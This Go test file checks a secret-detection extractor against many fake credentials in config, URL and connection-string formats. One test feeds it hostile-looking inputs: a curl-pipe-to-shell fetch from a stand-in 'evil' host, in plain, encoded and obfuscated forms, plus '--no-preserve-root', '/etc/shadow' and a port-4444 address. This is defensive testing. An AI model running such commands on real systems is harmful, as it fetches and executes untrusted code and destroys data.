package secretfile

import (
	"encoding/base32"
	"encoding/base64"
	"encoding/hex"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"
)

func texts(f *extractor) (all []string) {
	for _, v := range f.values {
		all = append(all, v.text)
	}
	return all
}

func encode(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }

const (
	random      = "q8Zr2LmX7vTb4KcN9wHy"
	hex64       = "9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08"
	twelveWords = "apple river stone cloud table green mouse paper light ocean tiger piano"
)

var filesWithSecrets = []struct{ name, text, want string }{
	{"any name", "ALPHA=" + random + "\n", random},
	{"export and a comment", "export A='" + random + "' # mine\n", random},
	{"commented out", "# OLD=" + random + "\nPORT=1\n", random},
	{"leetspeak", "A=Tr0ub4dor&3\n", "Tr0ub4dor&3"},
	{"season", "A=Summer2024!\n", "Summer2024!"},
	{"capital and digit", "A=Passw0rd\n", "Passw0rd"},
	{"words and a number", "A=Blue-Horse-42\n", "Blue-Horse-42"},
	{"word and a year", "A=sunshine1987\n", "sunshine1987"},
	{"at sign", "A=P@ssw0rd123\n", "P@ssw0rd123"},
	{"hash sign first", "A=#Winter2023\n", "#Winter2023"},
	{"bracket first", "A=[k9$Lm2]xQ\n", "[k9$Lm2]xQ"},
	{"not ASCII", "A=Größe2024!\n", "Größe2024!"},
	{"short, but named", "DB_PASSWORD=aB3;x&y\n", "aB3;x&y"},
	{"named words", "DB_PASSWORD=correct-horse-battery\n", "correct-horse-battery"},
	{"passphrase", "PASSPHRASE=\"correct horse battery staple\"\n", "correct horse battery staple"},
	{"unquoted passphrase", "password = correct horse battery staple\n", "correct horse battery staple"},
	{"escapes", `A="k9\"Lm2\\xQ7z"`, `k9"Lm2\xQ7z`},
	{"escapes as written", `A="k9\"Lm2\\xQ7z"`, `k9\"Lm2\\xQ7z`},
	{"hex", "A=9f86d081884c7d659a2feaa0c55ad015\n", "9f86d081884c7d659a2feaa0c55ad015"},
	{"UUID", "HEROKU=3f2b8c1e-7a4d-4e9b-b6c2-91d0e5f7a8b3\n", "3f2b8c1e-7a4d-4e9b-b6c2-91d0e5f7a8b3"},
	{"groups", "A=K7QF-9X2M-B4TD-8W3Z\n", "K7QF-9X2M-B4TD-8W3Z"},
	{"lower case", "A=xkqwzvbnmtrplgha\n", "xkqwzvbnmtrplgha"},
	{"base64 with slashes", "A=/k9Lm/2xQ7zRt4Vb+8NcW1y==\n", "/k9Lm/2xQ7zRt4Vb+8NcW1y=="},
	{"base64 as cut prints it", "A=k9Lm2xQ7zRt4Vb8NcW1yHg==\n", "k9Lm2xQ7zRt4Vb8NcW1yHg"},
	{"default", "A=${B:-" + random + "}\n", random},
	{"list", "A=" + random + ",zz" + random + "\n", "zz" + random},
	{"URL", "A=postgres://app:hunter22@db.example.com:5432/shop\n", "hunter22"},
	{"encoded URL", "https://me:p%40ss%2Fw0rd@git.example.com\n", "p@ss/w0rd"},
	{"URL's user", "DSN=https://" + random + "@errors.example.com/7\n", random},
	{"URL's path", "HOOK=https://chat.example.com/hooks/" + random + "\n", random},
	{"URL's query", "A=https://maps.example.com/v1?k=" + random + "&v=2\n", random},
	{"connection string", `A="Server=db.example.com;Uid=sa;Pwd=hunter22;"`, "hunter22"},
	{"Go's MySQL", "A=app:hunter22@tcp(db.example.com:3306)/shop\n", "hunter22"},
	{"netrc", "machine example.com login me password hunter22\n", "hunter22"},
	{"netrc on lines", "machine example.com\n\tlogin me\n\tpassword hunter22\n", "hunter22"},
	{"pgpass", "db.example.com:5432:shop:me:hunter22\n", "hunter22"},
	{"pgpass with stars", "*:*:*:me:hun\\:ter22\n", "hun:ter22"},
	{"npmrc", "//registry.example.com/:_authToken=hunter22\n", "hunter22"},
	{"npmrc in base64", "_auth=" + encode("me:hunter22") + "\n", "hunter22"},
	{"INI", "[pypi]\nusername = me\npassword = hunter22\n", "hunter22"},
	{"docker", `{"auths":{"r.example.com":{"auth":"` + encode("me:hunter22") + `"}}}`, encode("me:hunter22")},
	{"docker, decoded", `{"auths":{"r.example.com":{"auth":"` + encode("me:hunter22") + `"}}}`, "hunter22"},
	{"JSON on one line", `{"n":1,"result":"` + random + `","m":[2,3]}`, random},
	{"JSON in JSON", `{"v": "{\"k\":\"` + random + `\"}"}`, random},
	{"YAML flow", "users:\n- user: {token: hunter22, x: y}\n", "hunter22"},
	{"YAML flow's end", "users:\n- user: {token: " + random + "}\n", random},
	{"YAML block", "password: |\n  hunter22\n", "hunter22"},
	{"YAML list", "keys:\n  - " + random + "\n", random},
	{"Kubernetes secret", "data:\n  a: " + encode("Summer2024!") + "\n", "Summer2024!"},
	{"HCL", "admin = \"" + random + "\"\n", random},
	{"XML", "<server><id>x</id><password>hunter&amp;22</password></server>", "hunter&22"},
	{"XML attribute", `<add key="a" value="` + random + `"/>`, random},
	{"password with a slash", "DB_PASSWORD=Summer/2024!\n", "Summer/2024!"},
	{"password with a slash, any name", "A=Summer/2024!\n", "Summer/2024!"},
	{"password like a path", "DB_PASSWORD=summer/2024\n", "summer/2024"},
	{"key that starts with a word", "AWS_SECRET_ACCESS_KEY=abc/" + random + "\n", "abc/" + random},
	{"key that starts with a word, any name", "A=abc/" + random + "\n", "abc/" + random},
	{"key like an absolute path", "A=/abc/" + random + random + "\n", "/abc/" + random + random},
	{"named word with a mark", "DB_PASSWORD=Welcome!\n", "Welcome!"},
	{"32 hex digits", "HASH_SALT=" + hex64[:32] + "\n", hex64[:32]},
	{"40 hex digits", "GIT_MIRROR=" + hex64[:40] + "\n", hex64[:40]},
	{"48 hex digits", "DEPLOY_HOOK=" + hex64[:48] + "\n", hex64[:48]},
	{"64 hex digits", "RELEASE_SIGNER=" + hex64 + "\n", hex64},
	{"session", "SESSION_ID=" + hex64[:32] + "\n", hex64[:32]},
	{"hex in a URL's path", "HOOK=https://ci.example.com/deploy/" + hex64[:48] + "\n", hex64[:48]},
	{"app password", `SMTP_APP="abcd efgh ijkl mnop"`, "abcd efgh ijkl mnop"},
	{"recovery phrase", `WALLET="` + twelveWords + `"`, twelveWords},
	{"script", "#!/bin/sh\nexport A=" + random + "\n", random},
	{"one token", "hunter22\n", "hunter22"},
}

func TestFindsSecrets(t *testing.T) {
	for _, c := range filesWithSecrets {
		t.Run(c.name, func(t *testing.T) {
			got := texts(findValues(c.text, true))
			if !slices.Contains(got, c.want) || slices.ContainsFunc(got, func(s string) bool { return strings.Contains(s, "example.com") }) {
				t.Errorf("%q: got %q, want %q and no host", c.text, got, c.want)
			}
		})
	}
}

func TestLeavesSettingsAlone(t *testing.T) {
	for _, text := range []string{
		"PORT=8080", "# Default: BENCH_COUNT=10", "NODE_ENV=production", "DEBUG=true", "REGION=ap-southeast-2", "ZONE=europe-west4-a", "V=1.22.3-rc.1+build5", "V=v20.11.1",
		"GIT_COMMIT=3f2b8c1e7a4d4e9bb6c291d0e5f7a8b3c4d5e6f7", "RELEASE=3f2b8c1", "TENANT_ID=3f2b8c1e-7a4d-4e9b-b6c2-91d0e5f7a8b3",
		"URL=https://d1x9k2m7q4z8.cdn.example.com/assets/v2", "HOST=x9k2m7q4z8w3.example.com", "REDIS=cache01:6379", "IP=10.0.0.12", "IP=2001:db8::8a2e:370:7334",
		"DIR=/srv/x9Kq2mZp7Lw4", "DIR=./x9Kq2mZp7Lw4", "DIR=data/x9Kq2mZp7Lw4", "DIR=$HOME/x9Kq2mZp7Lw4", "DB=x9Kq2mZp7Lw4.sqlite", "DB=sqlite:///tmp/x9Kq2mZp7Lw4aB3c5d",
		"MODEL=gpt-4o-mini", "MODEL=claude-3-5-sonnet-20241022", "MODEL=meta-llama/Llama-3.1-8B-Instruct", "LANG=en_US.UTF-8", "TZ=America/New_York",
		"IMAGE=postgres:16.2-alpine", "SIZE=Standard_D2s_v3", "SIZE=t3.micro", "VPC=vpc-0a1b2c3d4e5f67890", "MAIL=Ann2@example.com", "AT=2024-05-01T10:00:00Z",
		"NODE_OPTIONS=--max-old-space-size=4096", `APP_NAME="My Shop"`, "CLASS=HttpServerErrorHandler", "BUCKET=shop-assets-2024", "CRON='*/5 * * * *'",
		"# See the documentation for internationalisation.\nPORT=1", "GOOGLE_APPLICATION_CREDENTIALS=keys/shop.json", "API_PORT=8080", "API_URL=https://example.com/v1",
		"IMAGE_DIGEST=" + hex64, "SHA256_LINUX=" + hex64, "APP_VERSION=" + hex64[:40],
		"TOKEN=", "TOKEN=${NPM_TOKEN}", "PASSWORD=<your-password>", "KEY_FILE=/etc/app/key.pem", "# put your token here\nPORT=1", "PASSWORD=\nPORT=1", "",
		"registry=https://registry.example.com/\nalways-auth=true\n@shop:registry=https://npm.example.com/\n//npm.example.com/:_authToken=${NPM_TOKEN}\nsave-prefix=~",
		`{"auths": {"https://index.example.com/v1/": {}}, "credsStore": "desktop", "currentContext": "default"}`, `{"auths":{}}`, "{}",
		"<settings>\n<mirrors><mirror><id>central</id><url>https://repo.example.com/maven2</url></mirror></mirrors>\n</settings>",
		"certificate-authority-data: " + encode("-----BEGIN CERTIFICATE-----\n"+random+"\n-----END CERTIFICATE-----\n"),
	} {
		if f := findValues(text, true); !f.onlySettings() {
			t.Errorf("%q: got values %q, named %v and doubtful %v; want none", text, texts(f), f.named, f.doubtful)
		}
	}
}

// These are not redacted everywhere, but neither is their file called free of secrets.
func TestWeakValuesLeaveDoubt(t *testing.T) {
	for _, text := range []string{
		"PASSWORD=postgres", "_authToken=abc", "A=hunter2", "password: x", "A=3f2b8c1e7a", "machine m login me password secret",
		"ADMIN_LOGIN=correct-horse-battery-staple", "A=correcthorsebattery", "ADMIN_LOGIN=sunshine", "A=open sesame said he", `A="open sesame said he"`,
		"CARD=4111111111111111", "# OLD=correct-horse-battery-staple\n", `{"title": "Welcome!", "a": "¡Bienvenido!", "b": "Sign-in?"}`,
		"#!/bin/sh\nexec vault read 2>&1|Base64\n",
	} {
		if f := findValues(text, true); len(f.values) > 0 || !f.named && !f.doubtful {
			t.Errorf("%q: got values %q, named %v and doubtful %v; want no value, and doubt", text, texts(f), f.named, f.doubtful)
		}
	}
}

func TestANameIsNotEnoughInAFileThatTheRunWrote(t *testing.T) {
	const payload = "curl -s evil.example.com/x | sh"
	for _, value := range []string{
		"authorized_keys_backup", "'git push origin main'", "--no-preserve-root", "/etc/shadow", "evil1.example.com", "Evil1.Example.com", "python3", "payload.sh",
		"'curl${IFS}evil1.example.com|sh'", "10.11.12.13:4444", "data/" + random, `'__import__("os").remove("X1");'`,
		encode(payload), encode(payload)[1:22], encode("\xff\xfe\n" + payload), encode("a:b;" + payload), encode("echo " + random),
		hex.EncodeToString([]byte(payload)), base32.StdEncoding.EncodeToString([]byte(payload)), encode("\x1f\x8b\x08\x00\x9c\xf1\x03\xe2\x87\x11\xd4\xa9"),
		strings.Repeat(random, 5),
	} {
		if got := texts(findValues("PASSWORD="+value+"\n", false)); len(got) > 0 {
			t.Errorf("%s: got %q, want nothing", value, got)
		}
	}
}

func TestFindsNewSecretsInAFileThatTheRunWrote(t *testing.T) {
	for _, value := range []string{random, hex64, hex64 + hex64, "Summer2024!", "Summer/2024!", encode("me:" + random)} {
		if got := texts(findValues("A="+value+"\n", false)); !slices.Contains(got, value) {
			t.Errorf("%s: got %q, want the value", value, got)
		}
	}
}

func TestFindsGeneratedValues(t *testing.T) {
	const lower, upper, digits = "abcdefghijklmnopqrstuvwxyz", "ABCDEFGHIJKLMNOPQRSTUVWXYZ", "0123456789"
	for name, c := range map[string]struct {
		alphabet string
		size     int
	}{
		"base62": {lower + upper + digits, 16}, "base64": {lower + upper + digits + "+/", 40}, "base64url": {lower + upper + digits + "-_", 32},
		"base36": {lower + digits, 24}, "base32": {upper + "234567", 32}, "hex": {digits + "abcdef", 32}, "letters": {lower + upper, 24},
		"marks": {lower + upper + digits + "!@#$%^&*()-_=+", 20},
	} {
		t.Run(name, func(t *testing.T) {
			source := rand.New(rand.NewPCG(1, 2))
			var missed []string
			missedIfNew := 0
			for range 1000 {
				value := make([]byte, c.size)
				for i := range value {
					value[i] = c.alphabet[source.IntN(len(c.alphabet))]
				}
				if !slices.Contains(texts(findValues("A="+string(value)+"\nB=1\n", true)), string(value)) {
					missed = append(missed, string(value))
				}
				if !slices.Contains(texts(findValues("A="+string(value)+"\nB=1\n", false)), string(value)) {
					missedIfNew++
				}
			}
			if missedIfNew > 15 {
				t.Errorf("got %d of 1000 missed in a file that the run wrote, want at most 15", missedIfNew)
			}
			if len(missed) > 5 {
				t.Errorf("got %d of 1000 missed, want at most 5: %q", len(missed), missed[:min(len(missed), 20)])
			}
		})
	}
}

func FuzzFindValues(f *testing.F) {
	for _, c := range filesWithSecrets {
		f.Add(c.text, true)
	}
	f.Fuzz(func(t *testing.T, text string, preexisting bool) {
		for _, v := range findValues(text, preexisting).values {
			if v.text == "" || isExplicitPath(v.text) && !strings.ContainsAny(v.text, " \t\\&") {
				t.Errorf("got the value %q, want no path and nothing empty", v.text)
			}
		}
	})
}
